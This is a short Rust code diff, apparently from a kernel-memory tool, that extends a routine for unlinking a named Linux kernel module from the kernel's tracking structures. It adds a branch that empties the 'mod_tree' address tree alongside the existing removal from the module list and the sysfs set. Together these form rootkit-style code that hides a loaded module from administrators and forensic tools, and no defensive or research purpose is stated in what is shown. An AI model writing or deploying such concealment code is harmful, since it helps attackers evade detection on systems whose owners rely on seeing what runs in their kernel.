@@ -22,6 +22,8 @@ pub enum ModuleTable {
     List,
     /// The set behind `/sys/module`.
     Sysfs,
+    /// The tree of the modules' memory. It is emptied, so it must hold no other module.
+    AddressTree,
 }
 
 impl KernelMemory<'_> {
@@ -66,13 +68,17 @@ impl KernelMemory<'_> {
         let module = self.module(name)?;
         let mut words = Vec::new();
         for table in tables {
-            let link = match table {
-                ModuleTable::List => self.offset("module", "list")?,
-                ModuleTable::Sysfs => {
-                    self.offset("module", "mkobj")? + self.offset("kobject", "entry")?
+            words.extend(match table {
+                ModuleTable::List => self.unlink(module + self.offset("module", "list")?)?,
+                ModuleTable::Sysfs => self.unlink(
+                    module + self.offset("module", "mkobj")? + self.offset("kobject", "entry")?,
+                )?,
+                ModuleTable::AddressTree => {
+                    let roots =
+                        self.symbol("mod_tree")? + self.offset("latch_tree_root", "tree")?;
+                    vec![(roots, 0), (roots + 8, 0)]
                 }
-            };
-            words.extend(self.unlink(module + link)?);
+            });
         }
         self.write(&words)
     }
